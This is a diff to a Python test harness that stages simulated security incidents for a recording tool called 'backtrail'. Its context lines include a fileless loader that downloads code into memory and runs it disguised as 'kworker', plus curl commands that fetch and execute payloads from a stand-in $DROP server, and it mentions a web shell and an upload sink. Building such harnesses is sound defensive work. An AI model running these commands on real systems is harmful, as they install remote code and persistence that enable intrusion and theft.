@@ -2,6 +2,9 @@
 
 `stage` is the entry point. It plays the outside world, and records `host`. It must run in a mount
 namespace of its own.
+
+`$B` is the path of the `backtrail` binary. `sys.orig_argv[:3]` is the command that started run.py,
+which runs the function that its next argument names.
 """
 
 import functools
@@ -25,6 +28,8 @@ program = os.memfd_create('worker')
 os.write(program, urllib.request.urlopen(sys.argv[1]).read())
 os.execve(program, ['kworker', 'home/notes.txt', 'loot/fileless'], {})
 """
+# Six of the incidents. The seventh is a web shell, which `stage` uploads from outside. $DROP is the
+# server that offers the payloads, and $SINK is the one that takes uploads.
 ATTACKS = {
     'download': 'curl -so agent $DROP/agent; chmod +x agent; ./agent --install',
     'cron': 'curl -s $DROP/persist.sh | sh',
@@ -137,6 +142,7 @@ def stage():
                    'DROP': f'http://{download_server}', 'SINK': f'http://{upload_server}'}
     command = [os.environ['B'], 'record', '--', *sys.orig_argv[:3], 'incidents.host']
     recorder = subprocess.Popen(command, env=environment)
+    # The web server announces its port in the name of a directory.
     port = int(wait_for('port=*').split('=')[1])
     for _ in range(3):
         threading.Thread(target=browse, args=(port,), daemon=True).start()
